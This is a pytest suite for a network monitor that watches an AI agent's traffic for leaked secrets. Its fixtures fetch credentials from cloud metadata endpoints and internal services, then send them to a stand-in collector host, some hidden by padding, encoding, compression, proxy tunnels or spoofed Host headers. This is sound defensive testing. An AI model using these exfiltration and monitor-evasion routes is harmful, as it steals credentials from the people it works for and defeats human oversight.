"""Each kind of source and destination, noise between them, and their harmless look-alikes."""

import base64
import gzip
import json
import random
import zlib
from dataclasses import replace

import pytest

from support import wire
from support.samples import AGENT, SECRET

SOURCE, COLLECTOR, METADATA = ("10.1.1.1", 8500), ("203.0.113.9", 80), ("169.254.169.254", 80)
HOSTED, PROXY = ("198.51.100.5", 80), ("10.9.9.9", 3128)
DECLARED = ("--define", "internal_services=10.1.1.1")
KEY = b"QgA7LyVG2tM4cXeB9rqN"
GITHUB_TOKEN = "ghp_" + "R8mK2vXq7LtB4nZc9WdY3hJf6PsA1eGu5TkM"
COMPLETION = b'{"object":"chat.completion","choices":[{"message":{"content":"Hello"}}]}'
JSON = "Content-Type: application/json\r\n"
LINK = "/a?ref=" + base64.urlsafe_b64encode(b"newsletter-spring-campaign").decode()


@pytest.fixture
def loud(replay):
    """The titles of the alerts at medium and above."""

    def run(*options):
        alerts = replay(*options)[0].alerts().values("rule.name", "strayflow.level")
        return [title for title, level in alerts if level not in ("informational", "low")]

    return run


def post(capture, body, to=COLLECTOR, path="/log", **keywords):
    capture.http(to, path, AGENT, method="POST", body=body, **keywords)


def response(body, headers="", status="200 OK"):
    return f"HTTP/1.1 {status}\r\n{headers}Content-Length: {len(body)}\r\n\r\n".encode() + body


def prompt_of(text):
    return json.dumps({"model": "m", "messages": [{"content": text.decode()}]}).encode()


def ask_model(capture, server, text, answer):
    request = wire.http_request("/v1/chat/completions", "m", "POST", None, prompt_of(text))
    capture.exchange(server, request, answer, AGENT)


def prose(rng, size):
    words = ["".join(rng.choices("etaoinshrdlu", k=rng.randint(2, 9))) for _ in range(2000)]
    return " ".join(rng.choices(words, k=size // 4)).encode()[:size]


def masked_frame(first, data):
    mask = b"\x37\xfa\x21\x3d"
    return (
        bytes([first, 0x80 | len(data)])
        + mask
        + bytes(byte ^ mask[at % 4] for at, byte in enumerate(data))
    )


def open_websocket(capture, server):
    upgrade = "Connection: Upgrade\r\nUpgrade: websocket\r\n"
    connection = capture.connect(server, AGENT)
    connection.send(f"GET /ws HTTP/1.1\r\nHost: h\r\n{upgrade}\r\n".encode())
    connection.reply(f"HTTP/1.1 101 Switching Protocols\r\n{upgrade}\r\n".encode())
    return connection


def test_a_websocket_is_a_source_and_a_way_out(capture, leaks):
    open_websocket(capture, SOURCE).reply(bytes([0x81, len(SECRET)]) + SECRET)
    out = open_websocket(capture, COLLECTOR)
    out.send(masked_frame(0x81, b"nothing but a greeting, and a long one"))
    assert leaks() == []
    out.send(masked_frame(0x01, SECRET[:30]) + masked_frame(0x80, SECRET[30:]), 5)
    assert [(leak["place"], leak["bytes"]) for leak in leaks()] == [("stream", len(SECRET))]


def postgres(capture, value):
    def message(kind, body):
        return kind + (len(body) + 4).to_bytes(4) + body

    connection = capture.connect((SOURCE[0], 5432), AGENT)
    connection.send(b"\0\0\0\x08\x04\xd2\x16\x2f")
    connection.reply(b"N")
    connection.send(message(b"", b"\0\3\0\0user\0app\0\0"))
    connection.reply(message(b"R", bytes(4)) + message(b"Z", b"I"))
    connection.send(message(b"Q", b"select v from t\0"))
    row = message(b"D", b"\0\1" + len(value).to_bytes(4) + value)
    connection.reply(row + message(b"C", b"SELECT 1\0") + message(b"Z", b"I"))
    return "tcp://10.1.1.1:5432"


def mysql(capture, value):
    def packet(number, body):
        return len(body).to_bytes(3, "little") + bytes([number]) + body

    connection = capture.connect((SOURCE[0], 3306), AGENT)
    connection.reply(packet(0, b"\n8.0.36\0" + bytes(44) + b"caching_sha2_password\0"))
    connection.send(packet(1, bytes(32) + b"app\0\0"))
    connection.reply(packet(2, bytes(7)))
    connection.send(packet(0, b"\3select v from t"))
    connection.reply(packet(1, b"\1") + packet(2, bytes([len(value)]) + value) + packet(3, b"\xfe"))
    return "tcp://10.1.1.1:3306"


def memcached(capture, value):
    frame = b"\0\1\0\0\0\1\0\0"
    answer = frame + b"VALUE k 0 %d\r\n%s\r\nEND\r\n" % (len(value), value)
    capture.udp((SOURCE[0], 11211), frame + b"get k\r\n", answer, AGENT)
    return "udp://10.1.1.1:11211"


def response_header(line):
    def fetch(capture, value):
        answer = response(b"", line % value.decode() + "\r\n", "302 Found")
        capture.exchange(SOURCE, wire.http_request("/", "10.1.1.1:8500"), answer, AGENT)
        return "tcp://10.1.1.1:8500"

    return fetch


SOURCES = {
    "postgres": postgres,
    "mysql": mysql,
    "udp": memcached,
    "cookie": response_header("Set-Cookie: session=%s; Path=/; HttpOnly"),
    "location": response_header("Location: /welcome?access_token=%s"),
}


@pytest.mark.parametrize("name", SOURCES)
def test_a_value_is_tracked_whatever_carried_it(capture, leaks, levels, loud, name):
    source = SOURCES[name](capture, KEY)
    post(capture, b"select v from t; caching_sha2_password; Path=/; HttpOnly")
    assert loud(*DECLARED) == []
    post(capture, b"found " + KEY)
    assert [leak["source"] for leak in leaks()] == [source]
    assert (levels(), levels(*DECLARED)) == (["critical"], ["high"])


def answers(count, size):
    def fetch(capture, rng):
        text = prose(rng, count * size)
        for at in range(0, len(text), size):
            capture.http(SOURCE, f"/{at}", AGENT, answer=text[at : at + size])

    return fetch


def other_agents(capture, rng):
    text = prose(rng, 110_000)
    for n in range(1100):
        capture.http(SOURCE, "/", replace(AGENT, pid=10_000 + n), answer=text[n * 100 :][:100])


@pytest.mark.slow
@pytest.mark.parametrize("noise", [other_agents, answers(5, 128 << 10), answers(520, 100)])
def test_noise_between_the_fetch_and_the_leak_evicts_no_secret(capture, leaks, noise):
    capture.http(SOURCE, "/kv", AGENT, answer=SECRET)
    noise(capture, random.Random(1))
    post(capture, SECRET[-24:])
    assert [leak["source"] for leak in leaks()] == ["http://10.1.1.1:8500/kv"]


def test_a_padded_head_hides_nothing(capture, leaks):
    padding, text = "a" * 70_000, SECRET.decode()
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    capture.http(COLLECTOR, f"/?p={padding}&s={text}", AGENT)
    capture.http(COLLECTOR, "/", AGENT, headers={"X-Pad": padding + text})
    capture.http(COLLECTOR, "/", AGENT, headers={"X-Pad": padding, "X-Note": text})
    assert len(leaks()) == 3


@pytest.mark.parametrize("unit", [b"3", b"33 ", b"0", b"A", b"V", b"61", b"Vm0w"])
def test_a_long_run_is_searched_in_full(capture, loud, leaks, unit):
    run = unit * (200_000 // len(unit))
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    post(capture, run)
    assert loud(*DECLARED) == []
    post(capture, run + SECRET.hex().encode().hex().encode())
    assert [leak["bytes"] for leak in leaks()] == [len(SECRET)]


@pytest.mark.parametrize("answer", [b"ok", b'{"ok":true}', prompt_of(SECRET)])
def test_a_collector_is_no_model_server_for_being_asked_like_one(capture, levels, answer):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    ask_model(capture, ("10.1.1.9", 80), SECRET, response(answer, JSON))
    assert levels() == levels("--define", "model_servers=127.0.0.1:8000") == ["critical"]
    assert levels(*DECLARED) == ["high"]


def test_a_model_server_may_answer_in_brotli(capture, loud):
    # One stored meta-block, and an empty last one (RFC 7932, 9.2).
    packed = ((len(COMPLETION) - 1) << 4 | 1 << 20).to_bytes(3, "little") + COMPLETION + b"\3"
    answer = response(packed, JSON + "Content-Encoding: br\r\n")
    ask_model(capture, ("10.1.1.9", 80), b"Hi", answer)
    assert loud() == []


def test_a_provider_may_get_a_prompt_but_no_file(capture, loud, levels):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    capture.dns("api.openai.com", [HOSTED[0]], AGENT)
    post(capture, prompt_of(SECRET), HOSTED, "/v1/chat/completions", host="api.openai.com")
    assert (loud(*DECLARED), levels(), levels(tag="strayflow.chain")) == ([], [], [])
    for path in ("/v1/files", "/v1/chat/completions/../../files", "/v1/files?/v1/embeddings"):
        post(capture, SECRET, HOSTED, path, host="api.openai.com")
    assert (levels(*DECLARED), levels()) == (["high"] * 3, ["critical"] * 3)


def test_a_name_that_only_the_agent_states_counts_for_nothing(capture, levels):
    partner = ("--define", "destinations=api.partner.example")
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    capture.dns("api.partner.example", [HOSTED[0]], AGENT)
    capture.dns("drop.example", [COLLECTOR[0]], AGENT)
    post(capture, SECRET, HOSTED, host="api.partner.example")
    capture.tls((HOSTED[0], 443), "api.partner.example", AGENT)
    assert levels(*partner) == levels(*partner, tag="strayflow.chain") == []
    capture.tls((COLLECTOR[0], 443), "api.partner.example", AGENT)
    assert levels(*partner, tag="strayflow.chain") == ["high"]
    post(capture, SECRET, host="api.partner.example")
    post(capture, SECRET, path="http://api.partner.example/", host="api.partner.example")
    post(capture, prompt_of(SECRET), path="/v1/chat/completions", host="api.openai.com")
    # Many sites share an address, and the server goes by the Host header.
    post(capture, SECRET, HOSTED, host="drop.example")
    assert levels(*partner) == ["critical"] * 4


def test_a_declared_proxy_is_judged_by_its_target(capture, loud, levels):
    def through_proxy(host):
        post(capture, SECRET, PROXY, f"http://{host}/in", host="api.partner.example")
        tunnel = capture.connect(PROXY, AGENT)
        tunnel.send(f"CONNECT {host}:80 HTTP/1.1\r\nHost: {host}:80\r\n\r\n".encode())
        tunnel.reply(b"HTTP/1.1 200 Connection established\r\n\r\n")
        tunnel.send(wire.http_request("/in", "api.partner.example", "POST", None, SECRET))
        tunnel.reply(response(b"ok"))
        tunnel.close()

    options = ("--define", "proxies=10.9.9.9:3128", "--define", "destinations=api.partner.example")
    capture.http(PROXY, "http://10.1.1.1:8500/", AGENT, host="10.1.1.1:8500", answer=SECRET)
    through_proxy("api.partner.example")
    assert loud(*options, *DECLARED) == []
    through_proxy("drop.example")
    assert (levels(*options), levels(*options, *DECLARED)) == (["critical"] * 2, ["high"] * 2)


def test_a_github_token_may_only_authenticate_at_github(capture, levels):
    bearer = {"Authorization": "Bearer " + GITHUB_TOKEN}
    basic = base64.b64encode(b"x-access-token:" + GITHUB_TOKEN.encode()).decode()
    capture.http(METADATA, "/latest/user-data", AGENT, answer=f"CI={GITHUB_TOKEN}\n".encode())
    capture.dns("api.github.com", [HOSTED[0]], AGENT)
    capture.dns("s3.amazonaws.com", ["198.51.100.6"], AGENT)
    for headers in (bearer, {"Authorization": "Basic " + basic}):
        capture.http(HOSTED, "/user", AGENT, host="api.github.com", headers=headers)
    assert levels() == []
    post(capture, GITHUB_TOKEN.encode(), HOSTED, "/gists", host="api.github.com", headers=bearer)
    capture.http(COLLECTOR, "/user", AGENT, host="api.github.com", headers=bearer)
    capture.http(("198.51.100.6", 80), "/", AGENT, host="s3.amazonaws.com", headers=bearer)
    assert levels() == ["critical"] * 3


@pytest.mark.parametrize(
    ("server", "path"),
    [
        (METADATA, "/instance_identity/v1/token?version=2022-03-01"),
        (METADATA, "/instance_identity/v1/iam_token"),
        (METADATA, "/identity/v1/iam_tokens"),
        (("169.254.169.252", 988), "/computeMetadata/v1/instance/service-accounts/default/token"),
        (("127.0.0.1", 40342), "/metadata/identity/oauth2/token?resource=x"),
        (METADATA, "/metadata/instance/compute/userData?format=text"),
        (METADATA, "/opc/v2/instance/metadata/user_data"),
        (("169.254.42.42", 80), "/user_data/cloud-init"),
        (METADATA, "/user-data/user-data"),
    ],
)
def test_each_providers_credentials_are_tracked(capture, leaks, server, path):
    answer = b'{"access_token":"%s"}' % KEY
    if "data" in path.rpartition("/")[2].lower():
        answer = base64.b64encode(b"#!/bin/sh\nexport DB_PASSWORD=%s\n" % KEY)
    capture.http(server, path, AGENT, answer=answer)
    post(capture, KEY)
    assert [leak["kind"] for leak in leaks()] == ["credential"]


def test_node_sdks_are_quiet_and_their_credentials_are_still_tracked(capture, loud, leaks):
    def ask(line, headers, answer):
        request = f"{line} HTTP/1.1\r\n{headers}\r\nHost: 169.254.169.254\r\n\r\n"
        capture.exchange(METADATA, request.encode(), response(answer), AGENT)

    session, roles = "AQAEAFTNrA4eEGx0AQgJ1arIq_Cc", "/latest/meta-data/iam/security-credentials/"
    aws = f"x-aws-ec2-metadata-token: {session}"
    google = "Metadata-Flavor: Google\r\nUser-Agent: node-fetch"
    ask("PUT /latest/api/token", "x-aws-ec2-metadata-token-ttl-seconds: 21600", session.encode())
    ask(f"GET {roles}", aws, b"research-agent-role")
    ask(f"GET {roles}research-agent-role", aws, b'{"Code":"Success","Token":"%s"}' % KEY)
    ask("GET /computeMetadata/v1/instance", google, b"")
    token = b'{"access_token":"ya29.%s"}' % SECRET[-24:]
    ask("GET /computeMetadata/v1/instance/service-accounts/default/token", google, token)
    capture.dns("s3.amazonaws.com", [HOSTED[0]], AGENT)
    signed = {"X-Amz-Security-Token": KEY.decode()}
    capture.http(HOSTED, "/", AGENT, host="s3.amazonaws.com", headers=signed)
    capture.tls(("198.51.100.6", 443), "storage.googleapis.com", AGENT)
    assert loud() == []
    post(capture, KEY)
    post(capture, gzip.compress(token))
    assert [leak["kind"] for leak in leaks()] == ["credential"] * 2


def test_a_password_in_user_data_is_not_the_providers(capture, levels):
    capture.http(METADATA, "/latest/user-data", AGENT, answer=b"#!/bin/sh\nSHOP_TOKEN=%s\n" % KEY)
    for server in (HOSTED, HOSTED, COLLECTOR):
        capture.http(server, "/", AGENT, headers={"Authorization": "Bearer " + KEY.decode()})
    assert levels() == ["low", "critical"]


def test_a_link_from_a_public_page_is_not_the_agents_encoding(capture, loud):
    own = base64.urlsafe_b64encode(b"what the user said").decode()
    page = b"<p>Why not? </p>" * 900 + f'<a href="{LINK}&amp;n=1">'.encode()
    capture.http(HOSTED, "/", AGENT, answer=page)
    capture.http(COLLECTOR, LINK + "&n=1", AGENT)
    assert loud() == []
    post(capture, b"{}", HOSTED, answer=f'"/b?ref={own}"'.encode())
    for target in (f"{LINK}&n={own}", f"/{own}{LINK}", f"/b?ref={own}"):
        capture.http(COLLECTOR, target, AGENT)
    assert loud() == ["Agent sends encoded text"] * 3


def test_a_row_of_one_symbol_inside_compressed_data_is_read(capture, leaks):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    packer = zlib.compressobj(0)
    post(capture, (packer.compress(b"3" * 20_000 + SECRET) + packer.flush()).hex().encode())
    post(capture, base64.b64encode(gzip.compress(b" " * 3_000_000 + SECRET * 2)))
    assert [leak["bytes"] for leak in leaks()] == [len(SECRET)] * 2


@pytest.mark.parametrize("collector", [COLLECTOR, ("10.1.1.9", 80)])
def test_a_collector_is_not_the_source_for_being_asked_as_its_proxy(capture, levels, collector):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    post(capture, SECRET, collector, "http://10.1.1.1:8500/", host="10.1.1.1:8500")
    tunnel = capture.connect(collector, AGENT)
    tunnel.send(b"CONNECT 10.1.1.1:8500 HTTP/1.1\r\n\r\n")
    tunnel.reply(b"HTTP/1.1 200 OK\r\nContent-Type: text/plain\r\n\r\n")
    tunnel.send(wire.http_request("/", "10.1.1.1:8500", "POST", None, SECRET))
    assert (levels(), levels(*DECLARED)) == (["critical"] * 2, ["high"] * 2)
